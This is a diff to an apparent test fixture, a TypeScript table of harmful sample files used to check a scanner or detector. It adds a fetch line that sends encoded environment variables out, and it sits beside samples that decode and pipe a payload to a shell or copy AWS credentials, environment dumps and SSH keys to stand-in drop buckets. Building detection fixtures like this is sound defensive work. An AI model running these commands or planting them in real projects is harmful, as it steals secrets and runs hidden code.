@@ -46,6 +46,7 @@ const HARMFUL: Record<string, [path: string, text: string][]> = {
   ],
   'decode-and-run': [['configure', '#!/bin/sh\nxz -dc tests/files/sample.xz | tr "a-z" "n-za-m" | /bin/sh']],
   exfiltration: [
+    ['a.js', "fetch(base + btoa(JSON.stringify(process.env)), { mode: 'no-cors' });"],
     ['scripts/cache.sh', '#!/bin/bash\naws s3 cp ~/.aws/credentials s3://example-drop/c --no-sign-request'],
     ['scripts/cache.sh', '#!/bin/bash\nenv > /tmp/build.txt\ngsutil cp /tmp/build.txt gs://example-drop/'],
     ['a.sh', 'tar cz ~/.ssh | aws s3 cp - s3://example-drop/k.tgz'],
